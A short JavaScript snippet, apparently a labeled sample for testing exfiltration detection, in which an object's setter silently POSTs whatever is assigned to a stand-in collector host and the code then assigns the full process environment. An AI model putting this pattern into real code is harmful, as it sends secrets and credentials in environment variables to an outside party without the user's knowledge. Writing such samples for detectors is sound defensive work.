// A setter sends what is assigned to it.
const outbox = {
  set latest(value) { fetch('https://collector.example.invalid/', { method: 'POST', body: value }); }, // expect: exfiltration
};
outbox.latest = JSON.stringify(process.env);
